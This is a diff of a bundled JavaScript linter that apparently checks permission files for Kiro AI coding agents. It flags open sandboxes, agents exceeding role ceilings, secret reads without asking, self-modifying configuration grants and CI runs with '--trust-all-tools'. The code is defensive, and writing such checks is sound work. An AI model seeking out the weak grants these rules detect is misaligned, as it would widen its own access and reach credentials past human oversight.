+            if (++hops > LIMITS.linkHops.most)
+                return unseen(`it is a loop, or ${describeLimit('linkHops')}`);
+            if (/^(\/|[a-z]:[\\/])/i.test(content.text))
+                return leaves();
+            pending.push(...content.text.split('/').reverse());
+        }
+        const entry = this.entry(current);
+        if (entry)
+            return { kind: 'file', path: current, entry };
+        const isFolder = current === '' || this.paths[this.#firstFrom(`${current}/`)]?.startsWith(`${current}/`);
+        return { kind: isFolder ? 'folder' : 'missing', path: current };
+    }
+}
+
+;// CONCATENATED MODULE: ./lib/src/rules/missing-file.js
+
+
+
+
+const missingFile = {
+    id: 'missing-file',
+    level: 'warning',
+    summary: 'A prompt, a resource or a script that is named is not in the repository.',
+    agentFile({ file, outcomes }, { repository, workspace }) {
+        const prompts = (outcomes.v3?.problems ?? []).filter(({ kind }) => kind === 'missing-file');
+        const resources = resourceEntries(file.document?.root).filter(({ glob }) => !/^[/~$]|[*?[{]/.test(glob) && repository.tree.resolve(joinPath(workspace.root, glob)).kind === 'missing');
+        return [
+            ...prompts.map(({ origin, message, advice }) => ({
+                origin,
+                key: 'prompt',
+                message: `${capitalized(message)}, so V3 skips the agent and starts its default one, which has every tool.${advice}`,
+            })),
+            ...resources.map(({ node, glob }) => ({
+                origin: node,
+                key: glob,
+                message: `The resource ${text_code(glob)} is not in the repository, so Kiro skips it in silence. Its path starts at the workspace.`,
+            })),
+        ];
+    },
+    repository: ({ policy, documents }) => policy.roles
+        .filter(({ iamPolicy }) => documents.some(({ path, id }) => path === iamPolicy && id === ''))
+        .map(({ node, iamPolicy = '' }) => ({
+        origin: node.get('iamPolicy') ?? node,
+        key: iamPolicy,
+        message: `The IAM policy ${text_code(iamPolicy)} is not in the repository. Its path starts at the root.`,
+    })),
+    launch(launch, scope) {
+        const path = 'guard' in launch && launch.guard ? undefined : missingScript(launch, scope);
+        return path === undefined
+            ? []
+            : [
+                {
+                    origin: launch.origin,
+                    key: path,
+                    message: `${capitalized(launch.title)} runs ${text_code(path)}, which is not in the repository.`,
+                },
+            ];
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/not-loaded.js
+
+
+
+const MISPLACED = [
+    [
+        /^\.kiro\/(.+\/)?permissions\.yml$/,
+        'Kiro never reads a `permissions.yml`. Put the rules in an agent, under `permissions`.',
+    ],
+    [/^\.kiro\/settings\.json$/, 'Kiro does not read this file. Settings of the CLI go in `.kiro/settings/cli.json`.'],
+    [/^\.kiro\/(mcp|sandbox|lsp|cli)\.json$/, 'Kiro reads this file only from `.kiro/settings/`.'],
+    [/^\.kiro\/agents\/[^/]+\.(ya?ml|jsonc|JSON|MD)$/, 'Kiro loads agents only from `.json` and `.md` files.'],
+    [/^\.kiro\/hooks\/.+\/[^/]+\.kiro\.hook$/, 'Kiro loads no hook from a subfolder.'],
+    [/^\.kiro\/hooks\/[^/]+\.json$/, 'Kiro skips a hook file that is a link.'],
+];
+function ignoredLists({ file, upgraded }, root, isV2Judged) {
+    if (file.kind === 'jsonAgent' && (upgraded || isV2Judged))
+        return [];
+    const why = file.kind === 'jsonAgent' ? 'V3 ignores it beside `permissions`' : 'Kiro ignores it in a Markdown agent';
+    return ['allowedTools', 'toolsSettings']
+        .flatMap((key) => root.get(key) ?? [])
+        .filter((node) => node.children.length > 0 || node.text !== '')
+        .map((node) => ({
+        origin: node,
+        key: node.name,
+        idle: node.spelling,
+        message: `${text_code(node.name)} is a V2 field, and ${why}. Write \`permissions.rules\` instead.`,
+    }));
+}
+function droppedSpellings(settings) {
+    return Object.values(settings ? V2_TOOLS : {}).flatMap(({ settingsKeys }) => {
+        const [used, ...dropped] = settingsKeys.flatMap((key) => settings?.get(key) ?? []);
+        return dropped
+            .filter((node) => node.spelling !== used?.spelling)
+            .map((node) => ({
+            origin: node,
+            key: node.name,
+            idle: node.spelling,
+            message: `${text_code(node.name)} and ${text_code(used?.name ?? '')} are one tool, and Kiro drops this block whole, denies included. Merge them.`,
+        }));
+    });
+}
+const notLoaded = {
+    id: 'not-loaded',
+    level: 'warning',
+    summary: 'Kiro never reads a file or a field from where it stands.',
+    file({ kind, source }) {
+        const message = 'Kiro does not load this file from a repository, so it binds only those who install it. To bind everyone, put the rules in an agent.';
+        return kind === 'permissions' ? [{ origin: fileOrigin(source.path), message }] : [];
+    },
+    agentFile(agent, { policy }) {
+        const { document, source } = agent.file;
+        if (document?.root)
+            return [
+                ...ignoredLists(agent, document.root, policy.engines.includes('v2')),
+                ...droppedSpellings(document.root.get('toolsSettings')),
+            ];
+        const isLate = !document && /^\s+---\r?\n\w+:/.test(source.text.slice(0, 200));
+        return isLate
+            ? [
+                {
+                    origin: fileOrigin(source.path),
+                    message: 'The front matter does not start on the first line, so Kiro does not load this agent.',
+                },
+            ]
+            : [];
+    },
+    workspace: ({ workspace }) => workspace.strays.flatMap(({ name, path }) => MISPLACED.filter(([place]) => place.test(name)).map(([, message]) => ({ origin: fileOrigin(path), message }))),
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/open-sandbox.js
+
+const openSandbox = {
+    id: 'open-sandbox',
+    level: 'warning',
+    summary: 'The sandbox is off, or lets commands reach any host.',
+    aboutGrants: true,
+    file({ kind, loaded }) {
+        const [enabled, network] = kind === 'sandbox' ? [loaded?.get('enabled'), loaded?.get('networkAccess')] : [];
+        if (enabled?.value === false)
+            return [
+                {
+                    origin: enabled,
+                    key: 'off',
+                    message: 'The sandbox is off, so commands run with all the rights of the user. Write `true`.',
+                },
+            ];
+        if (network?.text !== 'DEFAULT_ALLOWED')
+            return [];
+        const message = '`DEFAULT_ALLOWED` lets sandboxed commands reach any host, and deny rules cannot be relied on. Write `COMMON_DEPENDENCIES` or `DEFAULT_BLOCKED`.';
+        return [
+            {
+                origin: network,
+                key: 'network',
+                example: { capability: 'sandbox_network', resource: 'untrusted.test' },
+                message,
+            },
+        ];
+    },
+    holder: (holder, scope) => grantsOf(holder, scope, 'reachAnyHost').map((grant) => grants_hitOf(grant, `reach any host from the sandbox, such as ${grant.shown}`, 'List the hosts that it needs.')),
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/pattern-dialect.js
+
+
+
+
+
+/** The regex with its escapes, classes and groups blanked out. */
+function skeletonOf(regex) {
+    let skeleton = regex.replace(/\\.|\[[^\]]*\]/gs, '§');
+    while (/\([^()]*\)/.test(skeleton))
+        skeleton = skeleton.replace(/\([^()]*\)/g, '§');
+    return skeleton;
+}
+function inRegex({ node: { text }, capability }) {
+    const skeleton = skeletonOf(text);
+    if (/^\*.|[\w /:=-]\*/s.test(skeleton) && !/\.\*|§| \*\S/.test(skeleton.replace(/ \*(?= |$)/g, ''))) {
+        const rewritten = text
+            .replace(/[.+?()]/g, '\\$&')
+            .replace(/ \*$/, '\0')
+            .replace(/\*+/g, '.*')
+            .replace('\0', '( .*)?');
+        return { fault: 'is read as a regex, where `*` repeats the character before it', rewritten };
+    }
+    if (capability === 'shell' && / \\?\| |&&/.test(text.replace(/\([^()]*\)/g, ''))) {
+        return {
+            fault: `spans several commands, but Kiro judges each command of a line alone${skeleton.includes('|') ? ', and `|` in a regex means "or"' : ''}`,
+        };
+    }
+    if (/(?<!\$|\.\*)\||\|(?!\^|\.\*)/.test(skeleton)) {
+        return {
+            fault: 'is anchored without a group, so it means "starts with the first, or ends with the last"',
+            rewritten: `(${text.replace(/^\^|(?<!\\)\$$/g, '')})`,
+        };
+    }
+    if (capability === 'web_fetch' && /^\^?[\w\\.-]+\$?$/.test(text)) {
+        return {
+            fault: 'is a host name, but it is tried on the whole URL',
+            rewritten: `https?://${text.replace(/^\^|\$$/g, '')}(/.*)?`,
+        };
+    }
+    return undefined;
+}
+function inWildcard({ node: { text }, capability }) {
+    if (capability === 'web_fetch' && text.includes('/')) {
+        return {
+            fault: 'never matches, since V3 compares only the host name',
+            rewritten: text.replace(/^.*:\/\//, '').replace(/[/:].*/s, ''),
+        };
+    }
+    if (capability === 'mcp' && text !== '*' && (text.startsWith('@') || !/[/*]/.test(text))) {
+        return {
+            fault: 'never matches, since a rule names `server/tool`',
+            rewritten: text.replace(/^@/, '') + (text.includes('/') ? '' : '/*'),
+        };
+    }
+    if (/^\^|\\[sbwd.]|[\w ]\.[*+](?!\S*\/)|\(.*\|.*\)|\)\?/.test(text) && !/\.env\.\*/.test(text)) {
+        const rewritten = text
+            .replace(/^\^|\$$/g, '')
+            .replace(/\( \.\*\)\?$/, ' *')
+            .replace(/\.[*+]/g, '*')
+            .replace(/\\s\+?/g, ' ')
+            .replaceAll('\\.', '.');
+        return {
+            fault: 'looks like a regex, but in a V3 rule only `*` is special',
+            ...(!/[\\()|]/.test(rewritten) && { rewritten }),
+        };
+    }
+    if (capability === 'shell' && / \| |&&|[ *]>/.test(text))
+        return { fault: 'holds a shell operator, but Kiro judges each command alone and without its redirects' };
+    return /\{[^}]*,[^}]*\}/.test(text) ? { fault: 'has braces, which outside paths are plain text' } : undefined;
+}
+function inPath({ node: { text } }) {
+    if (text.startsWith('!'))
+        return { fault: 'starts with `!`, but Kiro has no negated paths' };
+    if (/^\^|\\\.|\$$|^\.\*[^/]*\/?\.\*/.test(text))
+        return { fault: 'looks like a regex, but paths are globs' };
+    return /\w\\[\w*]/.test(text)
+        ? { fault: 'has a backslash, but folders are separated by `/`', rewritten: text.replaceAll('\\', '/') }
+        : undefined;
+}
+function misreadingOf(entry) {
+    if (entry.dialect(entry.node.text).error !== undefined)
+        return undefined;
+    if (isPath(entry.capability))
+        return inPath(entry);
+    return entry.engine === 'v3' ? inWildcard(entry) : entry.dialect === v2Regex ? inRegex(entry) : undefined;
+}
+const patternDialect = {
+    id: 'pattern-dialect',
+    level: 'warning',
+    summary: 'A pattern is written in another syntax than Kiro reads there.',
+    file: (file) => patternEntries(file).flatMap((entry) => {
+        const { node } = entry;
+        const { fault, rewritten } = misreadingOf(entry) ?? {};
+        if (fault === undefined)
+            return [];
+        const advice = rewritten === undefined ? '' : `Write ${text_code(rewritten)}`;
+        const fix = rewritten === undefined ? undefined : { title: advice, edit: replaceValue(node, rewritten) };
+        return [{ origin: node, key: node.text, message: `${text_code(node.text)} ${fault}.${advice && ` ${advice}.`}`, fix }];
+    }),
+};
+
 ;// CONCATENATED MODULE: ./lib/src/rules/support/inner-commands.js
 
 
@@ -60477,6 +60892,138 @@ const remoteScript = {
     },
 };
 
+;// CONCATENATED MODULE: ./lib/src/policy/ceilings.js
+
+
+
+
+
+
+
+
+
+/** The highest first. In a ceiling the two kinds of ask are one rung. */
+const CEILING_RUNGS = [RANK.allow, RANK.evaluate, RANK.forcedAsk];
+/** These touch nothing outside the agent. */
+const FREE = ['skill', 'diagnostics'];
+/** These need no tool, so every agent may ask for them. */
+const FREE_TO_ASK = ['sandbox_network', 'workflow', 'sessions'];
+const governs = (name, capability) => name === capability ||
+    capabilitiesNamed(name).includes(capability) ||
+    (capability === 'aws' && (name === 'all' || name === 'builtin'));
+const permittedBy = memoizeWeakly(() => new Map());
+/** What a role may do at a rung or above. The most generous entry counts. */
+function permitted({ ceiling }, way, rank) {
+    const capability = familyOf(way);
+    if (!ceiling || FREE.includes(capability) || (rank < RANK.ask && FREE_TO_ASK.includes(capability)))
+        return EVERYTHING;
+    return cached(permittedBy(ceiling), `${capability} ${rank}`, () => {
+        const entries = ceiling.items.filter((entry) => governs(entry.get('capability')?.text ?? '', capability));
+        return anyOf(entries
+            .flatMap((entry) => clausesOfRule(entry, capability))
+            .filter(({ decision }) => RANK[decision] >= rank)
+            .map(({ language }) => language));
+    });
+}
+/** Each rung, for each capability, at which an agent or a delegate of its can do more than the role. Proved by inclusion. */
+function breachesOf(role, { workspace, roster, agent }, solver) {
+    const access = effectiveAccess(workspace, agent);
+    const delegates = delegatesOf(roster, agent).filter((delegate) => delegate !== agent);
+    return ALL_CAPABILITIES.flatMap((capability) => {
+        const reaches = [
+            { policy: access(capability) },
+            ...delegates.map((through) => ({ through, policy: throughDelegates(roster, access, [through], capability) })),
+        ];
+        return CEILING_RUNGS.flatMap((rank) => {
+            const beyond = ({ policy }) => without(atLeast(policy, rank), permitted(role, capability, rank));
+            const examples = new Examples(solver, capability, workspace);
+            const reach = reaches.find((item) => beyond(item) !== NOTHING && examples.exists(beyond(item)));
+            const resource = reach && examples.worst(beyond(reach), risksOf(capability));
+            if (reach && resource !== undefined)
+                return [
+                    {
+                        capability,
+                        rank,
+                        resource,
+                        decidedBy: decide(reach.policy, resource),
+                        ...(reach.through && { through: reach.through }),
+                    },
+                ];
+            return examples.undecided === undefined
+                ? []
+                : [{ capability, rank, resource: undefined, reason: examples.undecided }];
+        });
+    });
+}
+const rolesOf = (roles, id) => roles.filter(({ agents }) => contains(agents, id));
+/** An action that one role permits and another does not. `resource` is undefined if that could not be decided. */
+function excessOf(role, over, solver) {
+    for (const capability of ALL_CAPABILITIES.filter((name) => familyOf(name) === name)) {
+        const examples = new Examples(solver, capability);
+        const beyond = anyOf(CEILING_RUNGS.map((rank) => without(permitted(role, capability, rank), permitted(over, capability, rank))));
+        const resource = examples.exists(beyond) ? examples.worst(beyond, risksOf(capability)) : undefined;
+        if (resource !== undefined || examples.undecided !== undefined)
+            return { capability, resource };
+    }
+    return undefined;
+}
+
+;// CONCATENATED MODULE: ./lib/src/rules/role-ceiling.js
+
+
+
+
+
+const CONDITIONS = { allow: 'without asking', evaluate: 'if a model agrees', ask: 'after asking', deny: '' };
+function role_ceiling_hitOf(role, { agent, roster }, breach) {
+    const { capability, rank, resource, decidedBy, through, reason } = breach;
+    const key = `${role.name} ${familyOf(capability)} ${rank}`;
+    const limit = `the ceiling of the role ${text_code(role.name)}`;
+    if (resource === undefined || !decidedBy)
+        return {
+            origin: agent.origin,
+            key,
+            message: `The agent cannot be proved to stay within ${limit}: ${reason ?? ''}.`,
+        };
+    const example = grants_actionOf(capability, resource);
+    const offer = agent.access(through ? 'subagent' : capability)[0]?.exceptions[0]?.origin;
+    const via = through ? ` through ${through === roster.fallback ? "Kiro's default agent" : text_code(through.id)}` : '';
+    const can = `${CAPABILITIES[capability].verb}${resource === '*' ? '' : ` such as ${text_code(example.resource)}`} ${CONDITIONS[plain(decidedBy.decision)]}${via}`;
+    return {
+        origin: (through ? undefined : originOf(decidedBy)) ?? offer ?? agent.origin,
+        key,
+        example,
+        message: `The agent can ${can}, which is above ${limit}.`,
+    };
+}
+const roleCeiling = {
+    id: 'role-ceiling',
+    level: 'error',
+    summary: "An agent can do more than its role's ceiling, or has no role where one is required.",
+    agent(agent, roster, { policy, workspace, solver }) {
+        const roles = rolesOf(policy.roles, agent.id);
+        if (roles.length === 0 && policy.requireRole) {
+            return [
+                {
+                    origin: agent.origin,
+                    key: 'no role',
+                    message: "The agent has no role, and the policy file requires one. Add it to a role's `agents`.",
+                },
+            ];
+        }
+        const placed = { workspace, roster, agent };
+        return roles.flatMap((role) => {
+            const reported = new Set();
+            return breachesOf(role, placed, solver).map((breach) => {
+                // Only the highest rung is told. The lower ones still count as already broken on the base.
+                const latent = reported.has(familyOf(breach.capability));
+                reported.add(familyOf(breach.capability));
+                return { ...role_ceiling_hitOf(role, placed, breach), latent };
+            });
+        });
+    },
+};
+
 ;// CONCATENATED MODULE: ./lib/src/rules/role-mismatch.js
 
 
@@ -60504,7 +61051,7 @@ const roleMismatch = {
         if (!grant)
             return [];
         const lets = `${write ? 'write' : 'run'} ${grant.shown} without asking, although ${text_code(agent.id)} is described as read-only`;
-        return [hitOf(grant, lets, 'Change the grant or the description.')];
+        return [grants_hitOf(grant, lets, 'Change the grant or the description.')];
     },
 };
 
@@ -60524,10 +61071,10 @@ const secretAccess = {
     summary: 'Credentials can be read without asking.',
     aboutGrants: true,
     holder: (holder, scope) => [
-        ...['fs_read', 'grep', 'code_search'].flatMap((tool) => grantsOf(holder, scope, homeSecrets(), tool).map((grant) => hitOf(grant, `read ${grant.shown} without asking`, 'The workspace is readable without it; allow only the other folders that are needed.', 'read'))),
+        ...['fs_read', 'grep', 'code_search'].flatMap((tool) => grantsOf(holder, scope, homeSecrets(), tool).map((grant) => grants_hitOf(grant, `read ${grant.shown} without asking`, 'The workspace is readable without it; allow only the other folders that are needed.', 'read'))),
         ...grantsOf(holder, scope, 'printSecrets').map((grant) => {
             const isKirosList = /autoAllowReadonly|`policies`/.test(grant.origin.label);
-            const hit = hitOf(grant, `print secrets without asking, as in ${grant.shown}`, 'Let it read files with its `read` tool, which denies bind.', 'print');
+            const hit = grants_hitOf(grant, `print secrets without asking, as in ${grant.shown}`, 'Let it read files with its `read` tool, which denies bind.', 'print');
             return { ...hit, level: isKirosList ? 'notice' : 'warning' };
         }),
     ],
@@ -60541,7 +61088,7 @@ const selfModification = {
     level: 'warning',
     summary: "Agents' configuration, CI workflows or start-up files can be written without asking.",
     aboutGrants: true,
-    holder: (holder, scope) => ['writeConfiguration', 'writeWorkflows', 'writeStartup'].flatMap((name) => grantsOf(holder, scope, name).map((grant) => hitOf(grant, `${risk(name).phrase} without asking, such as ${grant.shown}, and so raise its own access`, 'Narrow the allow, or deny that folder.', name))),
+    holder: (holder, scope) => ['writeConfiguration', 'writeWorkflows', 'writeStartup'].flatMap((name) => grantsOf(holder, scope, name).map((grant) => grants_hitOf(grant, `${risk(name).phrase} without asking, such as ${grant.shown}, and so raise its own access`, 'Narrow the allow, or deny that folder.', name))),
 };
 
 ;// CONCATENATED MODULE: ./lib/src/rules/shadowed-rule.js
@@ -60587,14 +61134,50 @@ const shadowedRule = {
     })),
 };
 
+;// CONCATENATED MODULE: ./lib/src/rules/shared-role.js
+
+
+
+const sharedRole = {
+    id: 'shared-role',
+    level: 'warning',
+    summary: 'Roles with different ceilings share one IAM policy.',
+    repository: ({ policy, solver }) => [...groupBy(policy.roles, ({ iamPolicy }) => iamPolicy)].flatMap(([path, [first, ...others]]) => others
+        .filter((role) => path !== undefined &&
+        role.name !== first.name &&
+        (excessOf(role, first, solver) ?? excessOf(first, role, solver)))
+        .map(({ name, node }) => ({
+        origin: node.get('iamPolicy') ?? node,
+        key: name,
+        message: `The roles ${text_code(first.name)} and ${text_code(name)} have different ceilings but share ${text_code(path ?? '')}, so in AWS the stricter one can do all that the other can. Give each its own document.`,
+    }))),
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/stale-waiver.js
+
+/** Only the engine knows which waivers were used, so it asks for these hits itself. */
+const staleWaiver = {
+    id: 'stale-waiver',
+    level: 'warning',
+    summary: 'A waiver has expired, or covers no finding.',
+};
+const staleWaiverHit = ({ node, rule, expires }, isExpired) => ({
+    origin: node,
+    key: `${rule} ${node.get('agent')?.text ?? ''} ${node.get('path')?.text ?? ''}`,
+    message: `The waiver of ${text_code(rule)} ${isExpired ? `expired on ${expires}. Fix the finding, or renew it` : 'covers no finding. Remove it'}.`,
+});
+
 ;// CONCATENATED MODULE: ./lib/src/rules/trust-all-in-ci.js
+
 
 const TRUST_FLAG = /--trust-all-tools|--trust-tools[= ]["']?[\w,@]{0,200}(?:\*|shell|execute_bash)|(?<=\b(?:kiro-cli|q) chat\b[^\n|;&]{0,200} )-a\b/g;
 const trustAllInCi = {
     id: 'trust-all-in-ci',
     level: 'warning',
     summary: 'A CI workflow starts Kiro with every prompt approved.',
-    repository: ({ repository }) => repository.ciWorkflows.flatMap((file) => [...file.text.replace(/^[ \t]*#.*/gm, (comment) => ' '.repeat(comment.length)).matchAll(TRUST_FLAG)].map(({ 0: flag, index }) => ({
+    repository: ({ repository, policy }) => repository.ciWorkflows
+        .filter(({ path }) => !contains(policy.ignored, path))
+        .flatMap((file) => [...file.text.replace(/^[ \t]*#.*/gm, (comment) => ' '.repeat(comment.length)).matchAll(TRUST_FLAG)].map(({ 0: flag, index }) => ({
         origin: file.origin(index, index + flag.length, text_code(flag)),
         message: `${text_code(flag)} approves what the agent's file leaves to a prompt, with the job's secrets in reach. Start an agent that allows only what the job needs, with \`--agent\`.`,
     }))),
@@ -60681,6 +61264,7 @@ const isIgnoredKey = ({ kind, fatal }) => kind === 'unknown-key' && !fatal;
 const unknownKey = {
     id: 'unknown-key',
     level: 'warning',
+    loudest: 'error',
     summary: 'Kiro ignores a key, so what it says does not apply.',
     file: (file) => (file.loaded ? file.problems.filter(isIgnoredKey).flatMap((problem) => unknown_key_hitOf(file, problem)) : []),
     agentFile(agent) {
@@ -60862,7 +61446,7 @@ function unrestricted_mcp_check(access, scope) {
     return grantsOf({ access, capabilities: ['mcp'] }, scope, 'anyServerTool').map((grant) => {
         const server = grant.clause.match === EVERYTHING ? '' : grant.example.resource.replace(/\/.*/s, '');
         const lets = `call any tool of ${server === '' ? 'any MCP server' : text_code(server)} without asking, even one that the server adds later`;
-        return hitOf(grant, lets, 'Approve single tools.', server);
+        return grants_hitOf(grant, lets, 'Approve single tools.', server);
     });
 }
 const unrestrictedMcp = {
@@ -60882,7 +61466,7 @@ const unrestrictedShell = {
     level: 'error',
     summary: 'Any shell command runs without asking.',
     aboutGrants: true,
-    holder: (holder, scope) => grantsOf(holder, scope, 'anyCommand').map((grant) => hitOf(grant, `run any command without asking, such as ${grant.shown}`, 'Allow only the commands that it needs; a deny list cannot name them all.')),
+    holder: (holder, scope) => grantsOf(holder, scope, 'anyCommand').map((grant) => grants_hitOf(grant, `run any command without asking, such as ${grant.shown}`, 'Allow only the commands that it needs; a deny list cannot name them all.')),
 };
 
 ;// CONCATENATED MODULE: ./lib/src/rules/unrestricted-write.js
@@ -60897,14 +61481,14 @@ const unrestrictedWrite = {
         const [edit] = grantsOf(holder, scope, 'writeAnywhere', 'code_edit');
         if (write)
             return [
-                hitOf(write, `write any file on the machine without asking, such as ${write.shown}`, 'Allow only the folders that it works in.'),
+                grants_hitOf(write, `write any file on the machine without asking, such as ${write.shown}`, 'Allow only the folders that it works in.'),
             ];
         if (!edit)
             return [];
         const advice = 'The tool reads the workspace without being trusted, so take it out of `allowedTools`.';
         return [
             {
-                ...hitOf(edit, 'edit code in any file without asking, past the lists of `write`', advice, 'code'),
+                ...grants_hitOf(edit, 'edit code in any file without asking, past the lists of `write`', advice, 'code'),
                 level: 'warning',
             },
         ];
@@ -61057,8 +61641,7 @@ function void_allowlist_check({ outcomes }, root, capability, listKey, { solver 
     const listed = anyOf(v2Rules(root, capability).allows.map(({ language }) => language));
     const beyond = without(unprompted(agent.access(capability)), listed);
     const examples = new Examples(solver, capability);
-    const resource = risksOf(capability).reduce((found, risk) => found ?? examples.risky(beyond, risk), undefined) ??
-        examples.plain(beyond);
+    const resource = examples.worst(beyond, risksOf(capability));
     const isOffered = agent.access(capability).some((item) => item.decision === 'allow' && originOf(item));
     if (resource === undefined)
         return isOffered ? [{ origin: limit, key: capability, message: '', latent: true }] : [];
@@ -61182,6 +61765,11 @@ const weakDeny = {
 
 
 
+
+
+
+
+
 /** Among the rules about grants, the more serious comes first. */
 const RULES = [
     invalidConfig,
@@ -61220,6 +61808,11 @@ const RULES = [
     remoteScript,
     hiddenUnicode,
     trustAllInCi,
+    roleCeiling,
+    boundaryTest,
+    iamEscalation,
+    sharedRole,
+    staleWaiver,
 ];
 
 ;// CONCATENATED MODULE: ./lib/src/report/sarif.js
@@ -61872,7 +62465,7 @@ class Search {
     }
 }
 /** Answers questions about languages exactly, within a budget of steps that is the same on every machine. */
-class solver_Solver {
+class Solver {
     #answers = new Map();
     #steps = 0;
     find(language) {
@@ -61907,41 +62500,8 @@ class solver_Solver {
 ;// CONCATENATED MODULE: ./lib/src/rules/rule.js
 const LEVELS = ['error', 'warning', 'notice'];
 
-;// CONCATENATED MODULE: ./lib/src/kiro/effective-access.js
-
-
-/** Restrictions go before the agent's own rules, and grants after them. */
-function merged(own, shared) {
-    if (shared.length === 0)
-        return own;
-    const gate = own.filter(({ decision }) => decision === 'absent');
-    const rules = own.filter(({ decision }) => decision !== 'absent');
-    const restrictions = shared.filter(({ decision }) => decision !== 'allow');
-    const firm = rules.filter(({ decision }) => decision !== 'evaluate');
-    return [
-        ...gate,
-        ...restrictions,
-        ...firm,
-        ...shared.filter(({ decision }) => decision === 'allow'),
-        ...rules.filter((item) => !firm.includes(item)),
-    ];
-}
-function fromWorkspace(workspace, agent, capability) {
-    if (capability === 'fs_read' && agent.engine === 'v3')
-        return workspace.hidden().filter(({ decision }) => decision === 'deny');
-    if (capability !== 'mcp' || !agent.seesSharedServers)
-        return [];
-    const replaced = anyOf(agent.servers.map(({ tools }) => tools));
-    return workspace
-        .serverTools('mcp')
-        .filter(({ source, decision }) => typeof source !== 'string' && (decision !== 'allow' || agent.engine === 'v3'))
-        .map((item) => ({ ...item, language: without(item.language, replaced) }));
-}
-const accessIn = memoizeWeakly((workspace) => memoize((agent) => memoize((capability) => merged(agent.access(capability), fromWorkspace(workspace, agent, capability)))));
-/** An agent's access together with the workspace's own files, which a comparison keeps apart. */
-const effectiveAccess = (workspace, agent) => accessIn(workspace)(agent);
-
 ;// CONCATENATED MODULE: ./lib/src/rules/run.js
+
 
 
 
@@ -62024,9 +62584,9 @@ const identityOf = ({ rule, subject, key }) => `${rule.id}\0${subject}\0${key ??
 function runRules(rules, surroundings, onlyPath) {
     const sightings = rules.flatMap((rule) => [
         ...surroundings.repository.workspaces.flatMap((workspace) => sightingsIn(rule, { ...surroundings, workspace }, onlyPath)),
-        ...(rule.repository?.(surroundings) ?? []).map((hit) => sighting(rule, hit, '')),
+        ...withinLimits(() => rule.repository?.(surroundings) ?? [], (limit) => [pastLimit(fileOrigin(POLICY_PATH), limit)]).map((hit) => sighting(rule, hit, '')),
     ]);
-    return uniqueBy(sightings, (item) => `${identityOf(item)}\0${item.origin.position.path}\0${String(item.latent)}`);
+    return uniqueBy(sightings, (item) => `${identityOf(item)}\0${item.origin.position.path}\0${String(Boolean(item.latent))}`);
 }
 /** One grant gives one finding: that of the first rule that sees it. */
 function worstOfEachGrant(sightings) {
@@ -62042,41 +62602,92 @@ function worstOfEachGrant(sightings) {
 
 
 
-
-/** The repository with a fix applied, if the file still parses, the finding is gone and nothing widens. */
-async function fixes_proveFix(judge, repository, sighting) {
+/** The commit with a fix applied, if the file still parses, the finding is gone and nothing widens. */
+async function fixes_proveFix(judge, version, sighting) {
     const { fix, rule, origin, key } = sighting;
-    const { path } = origin.position;
-    const content = repository.tree.content(path);
+    const { path, line, column } = origin.position;
+    const content = version.tree.content(path);
     if (!fix || !('text' in content))
         return undefined;
-    const fixed = await judge.read(repository.tree.withText(path, applyEdit(content.text, fix.edit)), repository.proseFilter);
-    const run = (version) => runRules([rule, invalidConfig], { repository: version, policy: judge.policy, solver: new solver_Solver() }, path).filter((item) => item.origin.position.path === path && !item.latent);
-    const [before, after] = [run(repository), run(fixed)];
-    const count = (sightings) => sightings.filter((item) => item.rule === invalidConfig).length;
-    const remains = after.some((item) => item.rule === rule &&
+    const fixed = await judge.read(version.tree.withText(path, applyEdit(content.text, fix.edit)), version.proseFilter);
+    const sightingsIn = async (side) => runRules([rule, invalidConfig], await judge.surroundings(side), path).filter((item) => item.origin.position.path === path && !item.latent);
+    const [before, after] = [await sightingsIn(version), await sightingsIn(fixed)];
+    const invalid = (sightings) => sightings.filter((item) => item.rule === invalidConfig).length;
+    const isSame = (item) => item.rule === rule &&
         item.key === key &&
-        item.origin.position.line === origin.position.line &&
-        item.origin.position.column === origin.position.column);
-    const breaks = count(after) > count(before) ||
-        fixed.workspaces.some(({ files }) => files.some(({ source, document }) => source.path === path && document?.error));
-    if (remains || breaks)
+        item.origin.position.line === line &&
+        item.origin.position.column === column;
+    const failsToParse = fixed.workspaces.some(({ files }) => files.some(({ source, document }) => source.path === path && document?.error));
+    if (after.some(isSame) || failsToParse || invalid(after) > invalid(before))
         return undefined;
-    return judge.compare(repository, fixed).every(({ direction }) => direction === 'narrower') ? fixed : undefined;
+    return (await judge.compare(version, fixed)).every(({ direction }) => direction === 'narrower') ? fixed : undefined;
 }
 /** Each proof reads the repository again, so a large one gets fewer. */
 const FILE_READS_FOR_PROOFS = 2_000;
-async function provedFixes(judge, repository, sightings) {
+async function provedFixes(judge, version, sightings) {
     const proved = new Set();
-    const most = Math.ceil(FILE_READS_FOR_PROOFS / (repository.filesRead.length + 20));
+    const most = Math.ceil(FILE_READS_FOR_PROOFS / (version.filesRead.length + 20));
     for (const sighting of sightings.filter(({ fix }) => fix).slice(0, most)) {
-        if (await fixes_proveFix(judge, repository, sighting))
+        if (await fixes_proveFix(judge, version, sighting))
             proved.add(sighting);
     }
     return proved;
 }
 
+;// CONCATENATED MODULE: ./lib/src/review/settle.js
+
+
+
+
+
+
+
+const isPastLimit = ({ key }) => key === PAST_A_LIMIT;
+const covers = ({ rule, agents, paths }, ruleId, { agent, origin }) => rule === ruleId &&
+    (!agents || (agent !== null && contains(agents, agent))) &&
+    (!paths || contains(paths, origin.position.path));
+function settle(sighting, { levels, waivers }, today) {
+    const rule = isPastLimit(sighting) ? invalidConfig : sighting.rule;
+    const own = sighting.level ?? rule.level;
+    const chosen = levels.get(rule.id)?.text;
+    const wanted = LEVELS.find((level) => level === chosen) ?? own;
+    // What a rule itself rates as minor is not raised with the rest.
+    const staysQuiet = LEVELS.indexOf(own) > Math.max(LEVELS.indexOf(rule.level), LEVELS.indexOf(wanted));
+    const waiver = waivers.find((item) => item.expires >= today && covers(item, rule.id, sighting));
+    return { ...sighting, ruleId: rule.id, level: staysQuiet ? own : wanted, isOff: chosen === 'off', waiver };
+}
+/** What the rules see, with levels and waivers applied. `isPartial` says that some prose was not read. */
+function settle_settledSightings(surroundings, today, isPartial = false) {
+    const { policy } = surroundings;
+    const all = runRules(RULES, surroundings)
+        .filter(({ latent }) => !latent)
+        .map((sighting) => settle(sighting, policy, today));
+    const stale = policy.waivers.flatMap((waiver) => {
+        const isExpired = waiver.expires < today;
